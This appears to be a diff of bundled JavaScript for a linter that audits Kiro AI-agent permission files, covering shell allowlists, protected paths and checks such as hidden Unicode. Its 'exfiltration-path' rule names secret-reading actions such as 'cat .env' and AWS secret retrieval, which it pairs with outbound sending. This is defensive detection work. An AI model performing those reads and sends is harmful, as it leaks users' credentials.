+        paths('.kiro/settings ./**/.kiroignore ~/.kiro/powers/installed/*/mcp.json'),
+        paths('settings workspace-roots sandbox-state web-session cloud-cache sandbox-curl'.replace(/\S+/g, '~/.kiro/$&')),
+    ]), 'Kiro never lets an agent write its settings.'),
+    clause('forcedAsk', paths(`.git/** .vscode/** ./**/*.code-workspace ${'agents hooks workflows powers'.replace(/\S+/g, '.kiro/$& ~/.kiro/$&')}`), 'Kiro always asks before a write to this path.'),
+]);
+const WITHOUT_ARGUMENTS = [
+    'pwd|whoami|uname|cal|id|groups|tty|uptime|free|lsb_release|which',
+    'git (status( (-s|--short|-b|--branch))?|diff|version|branch( (-v|-vv|-a|-r))?|tag|remote( -v)?|reflog)',
+    'cargo (locate-project|version|--version)|npm (whoami|--version)|docker (version|info)',
+    'kubectl (version|cluster-info|api-resources)|rustup (version|--version)',
+];
+const WITH_ARGUMENTS = [
+    'date|basename|dirname|sleep',
+    'git (log|blame|branch --list|tag (-l|--list)|remote show|reflog show|ls-files|ls-tree|merge-base|rev-parse|rev-list|name-rev|describe|shortlog)',
+    'cargo (metadata|tree|search)|npm (list|ls|view|outdated|search|info|show|audit)',
+    'docker (ps|images|inspect|logs|top|stats|port|history|diff)|kubectl (get|describe|logs|top|explain)|rustup (show|which)',
+];
+const readOnlyShell = lazy(() => without(built_in_rules_regex(`${WITHOUT_ARGUMENTS.join('|')}|(${WITH_ARGUMENTS.join('|')})( .*)?`), v3Wildcard('npm audit fix*').language));
+const devShell = lazy(() => anyOf([
+    readOnlyShell(),
+    built_in_rules_regex('(git (add|commit|checkout|switch|stash|merge|rebase|pull|fetch)|cargo|npm|bun|yarn|mkdir|touch|mv|cp|ls|cat|grep|echo)( .*)?'),
+    opaque('dev-shell', 'Kiro does not document all the commands in the preset `dev-shell`'),
+]));
+const BUILT_IN_DELEGATES = ['general-task-execution', 'context-gatherer', 'custom-agent-creator', 'introspect'];
+const DEFAULT_ALLOWS = {
+    shell: readOnlyShell,
+    web_fetch: () => v3Host('kiro.dev').language,
+    subagent: () => anyOf(BUILT_IN_DELEGATES.map(exactly)),
+};
+/** The allows that only the default agent has. */
+function defaultAllows(capability) {
+    const language = DEFAULT_ALLOWS[capability]?.();
+    return language ? [clause('allow', language, "Kiro's default agent does this without asking.")] : [];
+}
+const everything = () => EVERYTHING;
+const editWorkspace = ['allow', 'filesystem', () => IN_WORKSPACE];
+const runReadOnly = ['allow', 'shell', readOnlyShell];
+const PRESETS = new Map([
+    ['allow-all', [['allow', 'all', everything]]],
+    ['read-workspace', [['allow', 'fs_read', () => IN_WORKSPACE]]],
+    ['edit-workspace', [editWorkspace]],
+    ['read-all', ['fs_read', 'web_fetch', 'web_search'].map((capability) => ['allow', capability, everything])],
+    ['read-only-shell', [runReadOnly]],
+    ['dev-shell', [['allow', 'shell', devShell]]],
+    ['approve-for-me', [editWorkspace, runReadOnly, ['evaluate', 'all', everything]]],
+]);
+
+;// CONCATENATED MODULE: ./lib/src/kiro/v3/rules.js
+
+
+
+
+
+
+
+
+const BUILT_IN = [
+    'fs_read',
+    'fs_write',
+    'shell',
+    'web_fetch',
+    'web_search',
+    'subagent',
+    'skill',
+    'power',
+    'context',
+    'diagnostics',
+];
+const V3_CAPABILITIES = [...BUILT_IN, 'mcp', 'sandbox_network', 'workflow', 'sessions'];
+const GROUPS = new Map([
+    ['filesystem', ['fs_read', 'fs_write']],
+    ['builtin', BUILT_IN],
+    ['all', [...BUILT_IN, 'mcp']],
+]);
+const capabilitiesNamed = (name) => GROUPS.get(name) ?? (isCapability(name) && V3_CAPABILITIES.includes(name) ? [name] : []);
+const DIALECTS = {
+    fs_read: v3Path,
+    fs_write: v3Path,
+    web_fetch: v3Host,
+    sandbox_network: v3NetworkHost,
+};
+const dialectOf = (capability, list) => DIALECTS[capability] ?? (list === 'match' ? v3Match : v3Wildcard);
+const effectOf = (rule) => rule.get('effect')?.text ?? '';
+function decisionOf(rule) {
+    const effect = effectOf(rule);
+    return effect === 'allow' || effect === 'evaluate' || effect === 'deny' ? effect : 'forcedAsk';
+}
+const describeRule = (rule) => `the ${text_code(`${effectOf(rule)} ${rule.get('capability')?.text ?? ''}`)} rule`;
+/** One clause for each pattern, so that each has its own line. */
+function clausesOfRule(rule, capability) {
+    const exceptions = strings(rule.get('exclude')).map((entry) => ({
+        language: dialectOf(capability, 'exclude')(entry.text).language,
+        origin: relabel(entry, () => `${entry.label} of ${describeRule(rule)}`, entry.list),
+    }));
+    const patterns = strings(rule.get('match'));
+    if (patterns.every((entry) => entry.text === '*')) {
+        const place = patterns[0] ?? rule.get('match') ?? rule;
+        return [
+            clause(decisionOf(rule), EVERYTHING, relabel(place, () => `${describeRule(rule)} for everything`), exceptions),
+        ];
+    }
+    const list = patterns[0]?.list;
+    return patterns.map((entry) => {
+        const origin = relabel(entry, () => `${text_code(entry.text)} in ${describeRule(rule)}`, list);
+        return clause(decisionOf(rule), dialectOf(capability, 'match')(entry.text).language, origin, exceptions);
+    });
+}
+/** What the `rules` and `policies` of a permissions block say about one capability, in file order. */
+function v3Rules(permissions, capability) {
+    if (!permissions)
+        return [];
+    const governs = (name = '') => capabilitiesNamed(name).includes(capability);
+    const rules = (permissions.get('rules')?.items ?? []).filter((rule) => governs(rule.get('capability')?.text));
+    const presets = strings(permissions.get('policies')).flatMap((entry) => (PRESETS.get(entry.text) ?? [])
+        .filter(([, name]) => governs(name))
+        .map(([effect, , language]) => clause(effect, language(), entry)));
+    return [...rules.flatMap((rule) => clausesOfRule(rule, capability)), ...presets];
+}
+/** What holds for every agent, whatever its file says. */
+function hardCoded(capability) {
+    return capability === 'fs_write' ? protectedPaths() : capability === 'fs_read' ? [READS_WORKSPACE] : [];
+}
+/** Network rules are the one kind in which the first match wins. */
+const combineRules = (capability, clauses) => capability === 'sandbox_network' ? clauses : strictestWins([...hardCoded(capability), ...clauses]);
+
+;// CONCATENATED MODULE: ./lib/src/kiro/pattern-entries.js
+
+
+
+
+
+/** The V3 rules of an agent or of a permissions file. */
+function ruleNodes({ kind, document }) {
+    const owner = kind === 'permissions' ? document?.root : kind.endsWith('Agent') ? document?.root?.get('permissions') : undefined;
+    return owner?.get('rules')?.items ?? [];
+}
+function v2Entries(agent) {
+    return Object.entries(V2_LISTS).flatMap(([name, { dialect, allow, deny }]) => {
+        const capability = name;
+        const settings = settingsOf(agent, capability);
+        const inList = (effect, key = '') => strings(settings?.get(key)).map((node) => ({ node, engine: 'v2', capability, dialect, effect }));
+        return settings ? [...inList('allow', allow), ...inList('deny', deny)] : [];
+    });
+}
+function v3Entries(rule) {
+    const [capability, , third] = capabilitiesNamed(rule.get('capability')?.text ?? '');
+    // A pattern under `all` or `builtin` is read in every dialect at once.
+    if (!capability || third)
+        return [];
+    return ['match', 'exclude'].flatMap((key) => {
+        const effect = key === 'exclude' ? key : (rule.get('effect')?.text ?? '');
+        return strings(rule.get(key)).map((node) => ({
+            node,
+            engine: 'v3',
+            capability,
+            dialect: dialectOf(capability, key),
+            effect,
+        }));
+    });
+}
+const patternEntries = memoizeWeakly((file) => [
+    ...(file.kind === 'jsonAgent' && file.document?.root ? v2Entries(file.document.root) : []),
+    ...ruleNodes(file).flatMap(v3Entries),
+]);
+
+;// CONCATENATED MODULE: ./lib/src/rules/dropped-rule.js
+
+
+
+
+
+const isOutside = ({ text }) => /^(\/|~(\/|$)|(\.\/)?\.\.(\/|$))/.test(text);
+const droppedRule = {
+    id: 'dropped-rule',
+    level: 'warning',
+    loudest: 'error',
+    summary: "V3 is reported to drop a repository agent's file rule that names a path outside the workspace.",
+    agentFile: ({ file }) => ruleNodes(file).flatMap((rule) => {
+        const capabilities = capabilitiesNamed(rule.get('capability')?.text ?? '');
+        const patterns = strings(rule.get('match'));
+        const outside = patterns.find(isOutside);
+        if (!outside || capabilities.length === 0 || !capabilities.every(isPath))
+            return [];
+        const inside = patterns.filter((node) => !isOutside(node)).map(({ text }) => text);
+        const losesDeny = inside.length > 0 && rule.get('effect')?.text === 'deny';
+        const advice = inside.length > 0
+            ? `, with ${codes(inside)}. Move this pattern to a rule of its own.`
+            : ". Put it in each user's `permissions.yaml` instead.";
+        const message = `${text_code(outside.text)} lies outside the workspace, and V3 is reported to drop such a rule whole${advice}`;
+        return [
+            {
+                origin: outside,
+                key: `${String(losesDeny)} ${rule.get('effect')?.text ?? ''}`,
+                level: losesDeny ? 'error' : 'warning',
+                message,
+            },
+        ];
+    }),
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/duplicate-agent.js
+
+const stemOf = (path) => path.replace(/\.\w+$/, '');
+const duplicateAgent = {
+    id: 'duplicate-agent',
+    level: 'warning',
+    summary: 'Two files have one id, so Kiro uses only one of them.',
+    agentFile: ({ outcomes, id }, { workspace }) => workspace.rosters.flatMap(({ engine, agents }) => {
+        const [own, winner] = [outcomes[engine]?.agent, agents.get(id)];
+        if (!own || !winner || own === winner)
+            return [];
+        // A JSON and a Markdown file side by side usually serve one engine each, on purpose.
+        const isTwin = stemOf(own.path) === stemOf(winner.path);
+        const message = `${text_code(winner.path)} also has the id ${text_code(id)}, and the ${engine} engine uses that file instead of this one.`;
+        return [
+            {
+                origin: own.origin,
+                level: isTwin ? 'notice' : 'warning',
+                message: `${message} ${isTwin ? 'Keep their limits in step.' : 'Give each its own `name`.'}`,
+            },
+        ];
+    }),
+};
+
+;// CONCATENATED MODULE: ./lib/src/syntax/edit.js
+const applyEdit = (source, { start, end, text }) => source.slice(0, start) + text + source.slice(end);
+/** A JSON string is valid YAML too. */
+const replaceValue = ({ start, end }, value) => ({
+    start,
+    end,
+    text: JSON.stringify(value),
+});
+function renameKey({ file, keyStart, keyEnd }, name) {
+    return { start: keyStart, end: keyEnd, text: /["']/.test(file.text.charAt(keyStart)) ? JSON.stringify(name) : name };
+}
+/** Takes out an entry or a member with its separator, and leaves the layout of the rest as it is. */
+function remove(node) {
+    const { parent, file } = node;
+    const siblings = parent?.children ?? [];
+    const [previous, next] = [siblings[siblings.indexOf(node) - 1], siblings[siblings.indexOf(node) + 1]];
+    if (next)
+        return { start: node.keyStart, end: next.keyStart, text: '' };
+    if (previous)
+        return { start: previous.end, end: node.end, text: '' };
+    const isBracketed = parent && '[{'.includes(file.text.charAt(parent.start));
+    return isBracketed
+        ? { start: parent.start + 1, end: parent.end - 1, text: '' }
+        : { start: parent?.start ?? 0, end: node.end, text: '[]' };
+}
+
+;// CONCATENATED MODULE: ./lib/src/rules/duplicate-key.js
+
+
+
+const duplicateKey = {
+    id: 'duplicate-key',
+    level: 'error',
+    summary: 'A key is given twice, so a reader and Kiro may see different values.',
+    file: ({ document, kind }) => (document?.root ? overridden(document.root) : [])
+        .filter((node) => kind !== 'editor' || node.name.startsWith('kiroAgent'))
+        .map((node) => ({
+        origin: { position: (node.parent?.get(node.key) ?? node).keyPosition, label: text_code(node.name), list: '' },
+        key: node.keys.filter((key) => typeof key === 'string').join('.'),
+        message: `${text_code(node.name)} is already given on line ${node.keyPosition.line}. Kiro refuses the file or keeps only the last one, depending on the client. Keep one.`,
+        fix: { title: 'Remove the earlier one', edit: remove(node) },
+    })),
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/empty-match.js
+
+
+
+
+const emptyMatch = {
+    id: 'empty-match',
+    level: 'error',
+    summary: 'An empty list means everything, not nothing.',
+    file: (file) => ruleNodes(file).flatMap((rule) => {
+        const [match, effect = '', capability = ''] = [
+            rule.get('match'),
+            rule.get('effect')?.text,
+            rule.get('capability')?.text,
+        ];
+        if (!texts(match).every((pattern) => pattern === '*'))
+            return [];
+        return [
+            {
+                origin: match ?? rule,
+                key: `${effect} ${capability}`,
+                latent: !Array.isArray(match?.value) || match.items.length > 0,
+                level: effect === 'allow' ? 'error' : 'warning',
+                message: `An empty \`match\` means everything, so this ${text_code(effect)} covers all of ${text_code(capability)}. List patterns, or remove the rule.`,
+            },
+        ];
+    }),
+    agentFile({ file }) {
+        const list = file.document?.root && settingsOf(file.document.root, 'subagent')?.get('availableAgents');
+        if (!Array.isArray(list?.value) || list.items.length > 0)
+            return [];
+        const message = 'An empty `availableAgents` means every agent. List some, or take `subagent` out of `tools`.';
+        return [{ origin: list, key: list.name, level: 'warning', message }];
+    },
+};
+
+;// CONCATENATED MODULE: ./lib/src/common/origin.js
+const fileOrigin = (path, label = 'the file', line = 1) => ({
+    position: { path, line, column: 1, endColumn: 1 },
+    label,
+    list: '',
+});
+
+;// CONCATENATED MODULE: ./lib/src/rules/engine-mismatch.js
+
+
+
+
+
+
+
+const SHARED = ['shell', 'fs_write', 'fs_read', 'web_fetch', 'subagent', 'mcp'];
+/** A restriction that the file states for one engine, and that the other lacks. */
+function onlyUnder(strict, lax, level, { solver }) {
+    return SHARED.flatMap((capability) => {
+        const policy = strict.access(capability);
+        const restricted = foldClauses(policy, (item) => RANK[item.decision] < RANK.ask && originOf(item) !== undefined);
+        const denied = foldClauses(policy, (item) => RANK[item.decision] === RANK.deny && originOf(item) !== undefined);
+        const examples = new Examples(solver, capability);
+        const allowed = examples.plain(allOf([restricted, atLeast(lax.access(capability), RANK.allow)]));
+        const resource = allowed ?? examples.plain(allOf([denied, atLeast(lax.access(capability), RANK.ask)]));
+        const origin = resource === undefined ? undefined : originOf(decide(policy, resource));
+        if (resource === undefined || !origin)
+            return [];
+        const example = grants_actionOf(capability, resource);
+        const can = `${CAPABILITIES[capability].verb} such as ${text_code(example.resource)} ${allowed === undefined ? 'after' : 'without'} asking`;
+        const advice = `State it in ${lax.engine === 'v2' ? '`toolsSettings`' : '`permissions`'} too.`;
+        const message = `${capitalized(origin.label)} binds only the ${strict.engine} engine: under ${lax.engine} the agent can ${can}. ${advice}`;
+        return [{ origin, key: `${strict.engine} ${capability}`, level, example, message }];
+    });
+}
+const engineMismatch = {
+    id: 'engine-mismatch',
+    level: 'warning',
+    summary: "A restriction holds under one of Kiro's engines and not under the other.",
+    agentFile({ file, outcomes: { v2, v3 }, upgraded }, scope) {
+        const { engines } = scope.policy;
+        if (!engines.includes('v3') && !v2 && v3?.agent) {
+            return [
+                {
+                    origin: fileOrigin(file.source.path),
+                    level: 'notice',
+                    message: 'Only the v3 engine loads this agent, and the policy file judges only v2.',
+                },
+            ];
+        }
+        const root = file.document?.root;
+        if (engines.length < 2 || !v2?.agent || !v3?.agent || !root?.first('permissions', 'excludedTools'))
+            return [];
+        const level = upgraded || root.first('allowedTools', 'toolsSettings') ? 'warning' : 'notice';
+        return [...onlyUnder(v3.agent, v2.agent, level, scope), ...onlyUnder(v2.agent, v3.agent, level, scope)];
+    },
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/exfiltration-path.js
+
+
+
+const SOURCES = [
+    ['fs_read', modelPath('.env'), 'read `.env`'],
+    ['fs_read', modelPath('src/example'), 'read the code'],
+    ['grep', modelPath('src/example'), 'search the code'],
+    ['shell', 'cat .env', 'run `cat .env`'],
+    ['aws', 'secretsmanager:get-secret-value', 'read AWS secrets'],
+    ['web_search', WHOLE, 'take in web search results'],
+    ['web_fetch', 'https://untrusted.test/', 'take in any web page'],
+];
+function sourceFor(sink, { access, capabilities }) {
+    const isOther = (capability) => capability !== 'web_fetch' || sink.example.capability !== capability;
+    return SOURCES.find(([capability, resource]) => capabilities.includes(capability) && isOther(capability) && allows(access(capability), resource))?.[2];
+}
+const exfiltrationPath = {
+    id: 'exfiltration-path',
+    level: 'warning',
+    summary: 'Private data or untrusted input is paired with a way to send data out, all without asking.',
+    aboutGrants: true,
+    holder: (holder, scope) => ['fetchAnyHost', 'sendByCommand'].flatMap((name) => grantsOf(holder, scope, name).flatMap((sink) => {
+        const source = sourceFor(sink, holder);
+        const advice = 'One injected instruction is enough to leak data. Allow named hosts only.';
+        return source === undefined
+            ? []
+            : [
+                grants_hitOf(sink, `send data to any host, as in ${sink.shown}, and it can also ${source} without asking`, advice, name),
+            ];
+    })),
+};
+
+;// CONCATENATED MODULE: ./lib/src/rules/hidden-unicode.js
+
+
+
+const SUSPECTS = /(?:[\u200B-\u200F\u202A-\u202E\u2060-\u2064\u2066-\u206F\uFEFF\uFFF9-\uFFFB\u{E0000}-\u{E007F}]|\p{Variation_Selector}{2,})+/gu;
+const ESCAPE = /\\\\|\\u([\da-f]{4})|\\U([\da-f]{8})/gi;
+const RIGHT_TO_LEFT = /[\p{Script=Arabic}\p{Script=Hebrew}]/u;
+const MOST_RUNS = 20;
+/** Flags, emoji and several scripts need these characters. */
+function isOrdinary(run, before, text) {
+    if (run === '\uFEFF')
+        return before === '';
+    if (/^[\u200C\u200D]$/.test(run))
+        return /[^\0-\x7f]$/u.test(before);
+    if (/^[\u200E\u200F]$/.test(run))
+        return RIGHT_TO_LEFT.test(text);
+    return before.endsWith('\u{1F3F4}') && /^[\u{E0061}-\u{E007A}]{4,6}\u{E007F}$/u.test(run);
+}
+/** The text with its escapes decoded, and for each of its units the offset in the source. */
+function decoded(source, hasEscapes) {
+    const shifts = [];
+    const text = !hasEscapes
+        ? source
+        : source.replace(ESCAPE, (escape, short, long, at) => {
+            const point = parseInt(short ?? long ?? '', 16);
+            const character = point <= 0x10ffff ? String.fromCodePoint(point) : escape;
+            const removed = shifts.at(-1)?.[1] ?? 0;
+            shifts.push([at - removed + character.length, removed + escape.length - character.length]);
+            return character;
+        });
+    return { text, offsetOf: (index) => index + (shifts.findLast(([from]) => from <= index)?.[1] ?? 0) };
+}
+function check(file, hasEscapes) {
+    if (!/[^\0-\x7f]|\\u/i.test(file.text))
+        return [];
+    const { text, offsetOf } = decoded(file.text, hasEscapes);
+    const runs = [...text.matchAll(SUSPECTS)].filter(({ 0: run, index }) => !isOrdinary(run, text.slice(Math.max(0, index - 2), index), text));
+    return runs.slice(0, MOST_RUNS).map(({ 0: run, index }) => {
+        const points = Array.from(run, (character) => `U+${(character.codePointAt(0) ?? 0).toString(16).toUpperCase()}`);
+        const [start, end] = [offsetOf(index), offsetOf(index + run.length)];
+        return {
+            origin: file.origin(start, end, ''),
+            key: digest(run),
+            message: `A model reads ${counted(points.length, 'character')} here that a reviewer cannot see (${listed(unique(points), 3)}). Remove ${points.length > 1 ? 'them' : 'it'}.`,
+            fix: { title: 'Remove the invisible text', edit: { start, end, text: '' } },
+        };
+    });
+}
+const hiddenUnicode = {
+    id: 'hidden-unicode',
+    level: 'error',
+    summary: 'A prompt, a steering file or a configuration file holds invisible characters.',
+    file: ({ kind, source, document }) => kind === 'editor'
+        ? []
+        : check(source, kind !== 'markdownAgent' || (document?.root?.end ?? 0) > source.text.lastIndexOf('\\u')),
+    repository: ({ repository }) => repository.prose.flatMap((file) => check(file, false)),
+};
+
+// EXTERNAL MODULE: ./node_modules/jsonc-parser/lib/umd/main.js
+var main = __nccwpck_require__(9547);
+;// CONCATENATED MODULE: ./lib/src/syntax/json.js
+
+
+
+const MESSAGES = {
+    InvalidSymbol: 'this is not JSON; text and keys need straight double quotes',
+    InvalidNumberFormat: 'this is not a number',
+    PropertyNameExpected: 'a key in double quotes is missing here',
+    ValueExpected: 'a value is missing here',
+    ColonExpected: 'a colon is missing here',
+    CommaExpected: 'a comma is missing before this',
+    CloseBraceExpected: 'a closing `}` is missing',
+    CloseBracketExpected: 'a closing `]` is missing',
+    EndOfFileExpected: 'there is more text after the end of the JSON',
+    UnexpectedEndOfComment: 'a comment is never closed',
+    UnexpectedEndOfString: 'a string is not closed on its line; write a line break as `\\n`',
+    InvalidEscapeCharacter: 'a backslash in a string must be doubled, as in `\\\\s`',
+    InvalidCharacter: 'a string holds a raw tab or control character; write a tab as `\\t`',
+};
+/** Parses JSON with comments and trailing commas, and notes them for the readers that refuse them. */
+function parseJson(file) {
+    const document = { file, root: undefined, error: undefined, laxity: undefined };
+    const flaw = (message, start, length) => ({
+        origin: file.origin(start, start + length, 'the syntax'),
+        message,
+    });
+    const open = [];
+    let property;
+    let openComma;
+    let count = 0;
+    const attach = (node) => {
+        enforce('values', ++count);
+        const parent = open.at(-1);
+        if (!parent)
+            document.root ??= node;
+        else if (!parent.isObject)
+            parent.add(node);
+        else if (property)
+            parent.add(node, ...property);
+        property = openComma = undefined;
+        return node;
+    };
+    const begin = (node) => enforce('nesting', open.push(attach(node)));
+    const end = (offset) => {
+        const node = open.pop();
+        if (node)
+            node.end = offset + 1;
+        if (openComma !== undefined)
+            document.laxity ??= flaw('there is a trailing comma', openComma, 1);
+        openComma = undefined;
+    };
+    (0,main.visit)(file.hasBom ? ` ${file.text.slice(1)}` : file.text, {
+        onObjectBegin: (offset) => begin(Node.object(file, offset)),
+        onArrayBegin: (offset) => begin(new Node(file, [], offset, offset)),
+        onObjectEnd: end,
+        onArrayEnd: end,
+        onObjectProperty: (name, offset, length) => (property = [name, offset, offset + length]),
+        onLiteralValue: (value, offset, length) => attach(new Node(file, value, offset, offset + length)),
+        onSeparator: (character, offset) => (openComma = character === ',' ? offset : undefined),
+        onComment: (offset, length) => (document.laxity ??= flaw('there is a comment', offset, length)),
+        onError(error, offset, length) {
+            if (document.error)
+                return;
+            const message = file.text.trim() === '' ? 'the file is empty' : MESSAGES[(0,main.printParseErrorCode)(error)];
+            document.error = flaw(message ?? 'this is not valid JSON', offset, length);
+        },
+    }, { allowTrailingComma: true });
+    return document;
+}
+
+// EXTERNAL MODULE: ./node_modules/fastest-levenshtein/mod.js
+var mod = __nccwpck_require__(1916);
+;// CONCATENATED MODULE: ./lib/src/common/suggest.js
+
+
+const suggest_plain = (name) => name.toLowerCase().replace(/[_-]/g, '');
+/** The known name that `name` is most likely a misspelling of. */
+function nearest(name, known) {
+    if (name.length > 60)
+        return undefined;
+    const ranked = known
+        .map((candidate) => ({ candidate, edits: (0,mod/* distance */.Io)(suggest_plain(name), suggest_plain(candidate)) }))
+        .sort((a, b) => a.edits - b.edits);
+    const best = ranked[0];
+    return best && best.edits <= Math.min(3, Math.floor((name.length + 1) / 3)) ? best.candidate : undefined;
+}
+function didYouMean(name, known) {
+    const match = nearest(name, known);
+    return match === undefined ? '' : ` Did you mean ${text_code(match)}?`;
+}
+
+;// CONCATENATED MODULE: ./lib/src/syntax/schema.js
+
+
+
+const TYPE_NAMES = {
+    array: 'a list',
+    object: 'an object',
+    string: 'text',
+    boolean: '`true` or `false`',
+    integer: 'a whole number',
+    number: 'a number',
+};
+const typeOf = (value) => value === null ? 'empty' : TYPE_NAMES[Array.isArray(value) ? 'array' : typeof value];
+function schema_subjectOf(node) {
+    if (!node.parent)
+        return 'the file';
+    return typeof node.key === 'string' ? text_code(node.key) : `an entry of ${text_code(node.field)}`;
+}
+function describe(error, node) {
+    const params = error.params;
+    const subject = schema_subjectOf(node);
+    switch (error.keyword) {
+        case 'type': {
+            const expected = [params.type].flat().flatMap((type) => TYPE_NAMES[String(type)] ?? []);
+            return [`${subject} must be ${listed(expected, Infinity, 'or')}, but it is ${typeOf(node.value) ?? 'not'}`];
+        }
+        case 'required':
+            return [`${subject} has no ${text_code(String(params.missingProperty))}`];
+        case 'const':
+            return [`${subject} must be ${text_code(JSON.stringify(params.allowedValue))}`];
+        case 'enum': {
+            const allowed = params.allowedValues.map(String);
+            const actual = typeof node.value === 'object' ? (typeOf(node.value) ?? '') : text_code(node.spelling);
+            return [`${subject} cannot be ${actual}`, didYouMean(node.text, allowed) || ` Write ${codes(allowed, 8, 'or')}.`];
+        }
+        case 'minLength':
+        case 'minItems':
+        case 'minProperties':
+            return [`${subject} is empty`];
+        case 'minimum':
+            return [`${subject} must be at least ${String(params.limit)}`];
+        default:
+            return [`${subject} is not valid`];
+    }
+}
+const nodeAt = (root, pointer) => pointer
+    .split('/')
+    .slice(1)
+    .map((part) => part.replaceAll('~1', '/').replaceAll('~0', '~'))
+    .reduce((node, part) => node.get(node.isObject ? part : Number(part)) ?? node, root);
+function violationOf(error, root) {
+    const node = nodeAt(root, error.instancePath);
+    const schema = (error.parentSchema ?? {});
+    if (error.keyword === 'additionalProperties') {
+        const member = node.get(String(error.params.additionalProperty)) ?? node;
+        const known = Object.keys(schema.properties ?? {});
+        const origin = { position: member.keyPosition, label: text_code(member.name), list: '' };
+        const message = `${text_code(member.name)} is not a known key${node.parent ? ` of ${schema_subjectOf(node)}` : ''}`;
+        return { kind: 'unknown-key', node: member, origin, message, advice: didYouMean(member.name, known), known };
+    }
+    const [message, advice = ''] = describe(error, node);
+    const custom = schema.errorMessage === undefined ? undefined : ` ${schema.errorMessage}`;
+    return { kind: 'invalid', node, origin: node, message, advice: custom ?? advice, known: [] };
+}
+const MOST_VIOLATIONS_OF_A_KIND = 200;
+/** One violation for each mistake. */
+function validate(root, validator) {
+    if (validator(root.value))
+        return [];
+    const errors = (validator.errors ?? []).filter((error) => error.keyword !== 'if');
+    const unknownKeys = errors.filter((error) => error.keyword === 'additionalProperties');
+    const others = errors.filter((error) => error.keyword !== 'additionalProperties');
+    return [others, unknownKeys.slice(0, MOST_VIOLATIONS_OF_A_KIND)].flatMap((group) => uniqueBy(group.map((error) => violationOf(error, root)), (violation) => violation.node));
+}
+
+;// CONCATENATED MODULE: ./lib/src/syntax/source-file.js
+/** A file's text, with the means to turn an offset into a line and a column. */
+class SourceFile {
+    path;
+    text;
+    #lineStarts;
+    constructor(path, text) {
+        this.path = path;
+        this.text = text;
+    }
+    get hasBom() {
+        return this.text.startsWith('\uFEFF');
+    }
+    get #starts() {
+        return (this.#lineStarts ??= [
+            Number(this.hasBom),
+            ...Array.from(this.text.matchAll(/\n/g), (match) => match.index + 1),
+        ]);
+    }
+    offset(line, column) {
+        return (this.#starts[line - 1] ?? 0) + column - 1;
+    }
+    position(start, end = start) {
+        const starts = this.#starts;
+        let [low, high] = [0, starts.length - 1];
+        while (low < high) {
+            const middle = (low + high + 1) >> 1;
+            if ((starts[middle] ?? 0) <= start)
+                low = middle;
+            else
+                high = middle - 1;
+        }
+        const column = Math.max(1, start - (starts[low] ?? 0) + 1);
+        const lineEnd = (starts[low + 1] ?? this.text.length + 1) - 1;
+        const width = Math.min(end, lineEnd - Number(this.text[lineEnd - 1] === '\r')) - start;
+        return { path: this.path, line: low + 1, column, endColumn: column + Math.max(0, width) };
+    }
+    origin(start, end, label) {
+        return { position: this.position(start, end), label, list: '' };
+    }
+}
+
+;// CONCATENATED MODULE: ./lib/src/syntax/validators.generated.js
+const agentV2 = validate21;const schema6 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro agent, V2 engine (.kiro/agents/*.json)","type":"object","required":["name"],"properties":{"name":{"type":"string","minLength":1},"$schema":{},"description":{"type":["string","null"]},"model":{"type":["string","null"]},"welcomeMessage":{"type":["string","null"]},"prompt":{"type":["string","null"]},"mcpServers":{"$ref":"mcp.schema.json#/definitions/servers"},"includeMcpJson":{"type":"boolean","default":false},"systemPrompt":{"type":["string","null"]},"tools":{"type":"array","items":{"type":"string"},"errorMessage":"Write `[\"read\", \"shell\"]`."},"allowedTools":{"type":"array","items":{"type":"string"}},"toolAliases":{"type":"object","additionalProperties":{"type":"string"}},"toolsSettings":{"$ref":"#/definitions/toolsSettings"},"useLegacyMcpJson":{"type":"boolean"},"resources":{"$ref":"#/definitions/resources"},"hooks":{"type":"object","properties":{"agentSpawn":{"$ref":"#/definitions/hookList"},"userPromptSubmit":{"$ref":"#/definitions/hookList"},"preToolUse":{"$ref":"#/definitions/hookList"},"postToolUse":{"$ref":"#/definitions/hookList"},"stop":{"$ref":"#/definitions/hookList"}},"additionalProperties":{"not":{},"errorMessage":"The triggers are `agentSpawn`, `userPromptSubmit`, `preToolUse`, `postToolUse` and `stop`."}},"keyboardShortcut":{"type":["string","null"]},"toolSchema":{},"excludedTools":{},"includePowers":{},"permissions":{},"effortLevel":{},"dispatchKind":{},"memory":{},"kiroUpgrade":{}},"additionalProperties":false,"definitions":{"read":{"type":["object","null"],"properties":{"allowedPaths":{"type":"array","items":{"type":"string"}},"deniedPaths":{"type":"array","items":{"type":"string"}},"allowReadOnly":{"type":"boolean","default":false}},"additionalProperties":false},"write":{"type":["object","null"],"properties":{"allowedPaths":{"type":"array","items":{"type":"string"}},"deniedPaths":{"type":"array","items":{"type":"string"}},"fallbackAction":{"enum":["interactive","deny"]}},"additionalProperties":false},"shell":{"type":["object","null"],"properties":{"allowedCommands":{"type":"array","items":{"type":"string"}},"deniedCommands":{"type":"array","items":{"type":"string"}},"autoAllowReadonly":{"type":"boolean","default":false},"denyByDefault":{"type":"boolean","default":false}},"additionalProperties":false},"aws":{"type":["object","null"],"properties":{"allowedServices":{"type":"array","items":{"type":"string"}},"deniedServices":{"type":"array","items":{"type":"string"}},"autoAllowReadonly":{"type":"boolean","default":true}},"additionalProperties":false},"webFetch":{"type":["object","null"],"properties":{"trusted":{"type":"array","items":{"type":"string"}},"blocked":{"type":"array","items":{"type":"string"}}},"additionalProperties":false},"subagent":{"type":["object","null"],"properties":{"availableAgents":{"type":"array","items":{"type":"string"}},"trustedAgents":{"type":"array","items":{"type":"string"}}},"additionalProperties":false},"toolsSettings":{"type":["object","null"],"patternProperties":{"^@":{}},"properties":{"read":{"$ref":"#/definitions/read"},"fsRead":{"$ref":"#/definitions/read"},"fs_read":{"$ref":"#/definitions/read"},"grep":{"$ref":"#/definitions/read"},"glob":{"$ref":"#/definitions/read"},"write":{"$ref":"#/definitions/write"},"fsWrite":{"$ref":"#/definitions/write"},"fs_write":{"$ref":"#/definitions/write"},"shell":{"$ref":"#/definitions/shell"},"execute_bash":{"$ref":"#/definitions/shell"},"executeBash":{"$ref":"#/definitions/shell"},"executeCmd":{"$ref":"#/definitions/shell"},"execute_cmd":{"$ref":"#/definitions/shell"},"use_aws":{"$ref":"#/definitions/aws"},"useAws":{"$ref":"#/definitions/aws"},"aws":{"$ref":"#/definitions/aws"},"web_fetch":{"$ref":"#/definitions/webFetch"},"webFetch":{"$ref":"#/definitions/webFetch"